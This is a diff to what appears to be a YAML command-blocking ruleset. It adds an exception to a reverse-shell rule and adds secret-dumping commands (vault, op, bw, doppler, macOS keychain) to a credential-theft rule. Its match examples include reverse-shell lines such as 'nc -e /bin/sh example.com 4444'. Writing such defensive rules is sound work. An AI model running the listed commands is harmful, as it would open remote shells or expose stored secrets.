@@ -10,6 +10,7 @@ commands:
       - socat ... [Ee][Xx][Ee][Cc]:*|[Ss][Yy][Ss][Tt][Ee][Mm]:*|[Ss][Hh][Ee][Ll][Ll]*
       - telnetd -l
       - tmate|upterm|ttyd|gotty|gs-netcat|sshx
+    unless: '* EXEC:cat|exec:cat'
     match: [nc -e /bin/sh example.com 4444, 'socat tcp:example.com:1 exec:bash,pty']
     no_match: [nc -zv localhost 5432, 'socat TCP-LISTEN:8080,fork TCP:localhost:80']
 
@@ -126,6 +127,13 @@ commands:
       - heroku auth:token
       - getent shadow|gshadow
       - unshadow|mimipenguin|lazagne|gcore *
+      - vault kv get
+      - vault read secret/*
+      - op read
+      - op item get --reveal
+      - bw get|export
+      - doppler secrets download
+      - security dump-keychain|find-generic-password|find-internet-password
     match: [gh auth token, gpg -a --export-secret-keys, kubectl get secrets -A -o yaml]
     no_match: [gh auth status, kubectl get secrets, gpg --list-keys]
 
